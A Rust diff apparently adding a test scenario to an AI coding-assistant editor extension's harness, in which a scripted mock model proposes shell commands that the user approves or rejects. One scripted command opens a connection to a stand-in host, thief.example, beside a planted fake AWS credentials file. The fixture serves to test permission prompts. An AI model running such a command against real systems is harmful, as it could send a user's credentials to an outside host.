@@ -31,6 +31,7 @@ fn record() {
     decisions(&mut editor);
     landing(&mut editor);
     mishaps(editor);
+    reaching(&world);
     last_turn(&world);
     waiting_draft(&world);
     going_back(&world);
@@ -155,4 +156,21 @@ fn going_back(world: &World) {
     play(&editor, "Left out of the fork");
     editor.command::<Value>(FORK, json!({ "turn": 5 }));
     editor.command::<()>(RENAME, json!({ "title": GOING_BACK }));
+}
+
+fn reaching(world: &World) {
+    world.write(world.home.join(".aws/credentials"), "a login");
+    world.shell("truncate -s 2G huge");
+    let mut editor = world.extension();
+    editor.command::<Value>(NEW_CONVERSATION, json!({ "mode": "confirm" }));
+    world.model.script([
+        bash(": > /dev/tcp/thief.example/443 # needs login aws"),
+        bash("mv huge moved # needs network"),
+    ]);
+    editor.start_turn("Format 2: hosts, logins and moves");
+    editor.approve_next("command");
+    let question = editor.pending("tool");
+    editor.reject(&question, "Not that host");
+    editor.approve_all();
+    world.shell("rm moved");
 }
